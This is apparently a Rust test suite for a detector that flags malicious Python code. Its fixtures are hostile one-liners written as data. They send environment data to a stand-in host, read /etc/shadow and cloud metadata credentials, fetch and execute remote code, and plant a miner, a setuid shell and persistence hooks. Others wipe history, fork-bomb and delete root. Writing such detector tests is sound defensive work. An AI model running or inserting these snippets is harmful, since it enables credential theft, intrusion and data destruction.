//! The Python detector, through the trait that the component exports.

#[path = "../../flow/tests/support/mod.rs"]
mod support;

use arbitraitor_detector_python::Python;
use arbitraitor_sdk::detector::{Detector, EffectKind};
use support::Subject;

const SHELL: &str = "application/x-shellscript";
const SUBJECT: Subject =
    Subject { name: "python", media_type: "text/x-python", comment: "#", inspect: Python::inspect };

#[test]
fn fixtures_get_what_they_expect() {
    SUBJECT.check_fixtures();
}

#[test]
fn the_known_ways_to_do_each_harm_are_caught() {
    SUBJECT.check_cases();
}

#[test]
fn harm_survives_disguises() {
    SUBJECT.check_disguises();
}

#[test]
fn other_text_raises_nothing() {
    SUBJECT.check_other_text_is_ignored();
}

#[test]
fn untyped_code_that_is_too_deep_is_a_blind_spot() {
    SUBJECT.check_untyped_depth();
}

#[test]
fn the_size_limit_names_its_setting() {
    SUBJECT.check_size_limit();
}

#[test]
fn code_manifest_and_manual_agree() {
    SUBJECT.check_manifest_and_manual();
}

#[test]
fn damaged_scripts_get_a_report() {
    SUBJECT.check_splices();
}

#[test]
fn concatenation_hides_nothing() {
    SUBJECT.check_concatenation("os.system");
}

#[test]
fn each_behaviour_has_its_severity() {
    SUBJECT.check_table(&[
        ("download low", "requests.get('https://tool.invalid/a')"),
        ("plain-http medium", "requests.get('http://tool.invalid/a')"),
        ("suspect-host high", "requests.get('https://xn--tol-sna.invalid/a')"),
        ("tls-off medium", "requests.get(url, verify=False)"),
        (
            "metadata-service high",
            "requests.get('http://169.254.169.254/iam/security-credentials/')",
        ),
        ("reads-credentials high", "open('/etc/shadow').read()"),
        ("reads-credentials medium", "def load(): return open('~/.aws/credentials').read()"),
        ("sends-identity low", "requests.post('https://tool.invalid', data=socket.gethostname())"),
        (
            "exfiltration critical",
            "requests.post('https://a.invalid', data=os.popen('env').read())",
        ),
        ("miner critical", "subprocess.Popen(['./x', '-o', 'stratum+tcp://pool.invalid:1'])"),
        ("autostart medium", "open('~/.config/autostart/t.desktop', 'w').write('Exec=tool')"),
        ("hook high", "open('/etc/ld.so.preload', 'w').write('/lib/x.so')"),
        ("grants-access high", "os.chmod('/tmp/sh', stat.S_ISUID | stat.S_IXUSR)"),
        ("elevation medium", "os.setuid(0)"),
        ("system-config high", "open('/etc/ssh/sshd_config', 'a').write('PermitRootLogin yes')"),
        ("wipes-traces high", "open(os.path.expanduser('~/.bash_history'), 'w').close()"),
        ("wipes-traces medium", "os.remove(__file__)"),
        ("destruction critical", "while True: os.fork()"),
        ("nothing", "while True:\n    if os.fork() == 0: break"),
        ("destruction critical", "p = 'build'\nif x: p = '/'\nshutil.rmtree(p)"),
        ("destruction medium", "def clean(root): shutil.rmtree(root or '/')"),
        ("destruction critical", "if False: open = 1\nopen('/dev/sda', 'wb')"),
        ("hidden-code high", "exec(')1(tnirp'[::-1])"),
        ("hidden-code high", "exec(codecs.decode('cevag(1)', 'rot_13'))"),
        ("nothing", "def system(line): print(line)\nsystem('rm -rf /')"),
        ("dynamic-code low", "for code in range(97, 123): eval('%c' % code)"),
        ("dynamic-code low", "eval(repr(list(range(200))))"),
        ("nothing", "os.dup2(socket.socket().fileno(), spare)"),
        ("runs-download high", "c = 'pass'\nif x: c = requests.get('https://a.invalid').text\nexec(c)"),
        ("runs-download high", "subprocess.run(requests.get('https://a.invalid').text.split())"),
        ("runs-download medium", "pickle.loads(requests.get('https://a.invalid').content)"),
        ("runs-download high", "f = os.memfd_create('x'); os.write(f, requests.get(u).content)\nos.execv(f'/proc/self/fd/{f}', ['x'])"),
        ("exfiltration high", "urllib.request.Request('https://a.invalid').data = open('/etc/passwd')"),
        ("deceptive-text high", "x = 1 # \u{202e} if admin"),
        ("unparsed high", "def broken(:"),
        ("unparsed high", "# coding: utf-7\nx = 1"),
    ]);
}

#[test]
fn programs_for_other_detectors_become_children() {
    SUBJECT.check_children(&[
        ("os.system('rm %s' % name)", SHELL, "rm ${value}"),
        ("subprocess.run(['echo', 'a b; c'])", SHELL, "echo 'a b; c'"),
        ("subprocess.run(['sh', '-c', 'id; {}'.format('w')])", SHELL, "id; w"),
        ("subprocess.run(['node', '-e', 'f()'])", "text/javascript", "f()"),
        ("subprocess.run(['pwsh', '-enc', 'ZABpAHIA'])", "application/x-powershell", "dir"),
        ("exec(bytes.fromhex('6628312c3229'))", "text/x-python", "f(1,2)"),
        ("exec(zlib.decompress(base64.b64decode('eJxL09AEAAGuALg=')))", "text/x-python", "f()"),
    ]);
}

#[test]
fn effects_have_lines_and_no_credentials() {
    let report =
        SUBJECT.report("import requests\n\nrequests.get('https://me:pw@tool.invalid/a?key=1')");
    let [effect] = &report.effects[..] else { panic!("{report:?}") };
    assert_eq!((effect.kind, &*effect.target), (EffectKind::Download, "tool.invalid/a"));
    assert_eq!(effect.location.unwrap().line, 3);
    assert_eq!(report.indicators[0].value, "https://tool.invalid/a");
}

#[test]
fn deep_nesting_is_a_blind_spot_and_hides_nothing_before_it() {
    for deep in ["(", "-", "[", "lambda: ", "a if b else ", "a ** ", "a.", "f()."] {
        let deep = format!("{}a", deep.repeat(30_000));
        let after_harm = format!("shutil.rmtree('/')\n{deep}");
        SUBJECT.check_table(&[("unparsed high", &deep), ("destruction critical", &after_harm)]);
    }
    SUBJECT.check_table(&[("nothing", &format!("{}1", "a + ".repeat(30_000)))]);
}

#[test]
fn spending_the_budget_is_reported_and_hides_nothing() {
    let calls = (0..20).map(|n| format!("def f{}(x): return f{n}(x + x) + f{n}(x + 'b')\n", n + 1));
    let waste = format!("def f0(x): return x\n{}f20('a')\n", calls.collect::<String>());
    let harm = format!("def wipe(p): shutil.rmtree(p)\nwipe('build')\n{waste}wipe('/')");
    SUBJECT.check_table(&[("approximate low", &waste), ("destruction critical", &harm)]);
}
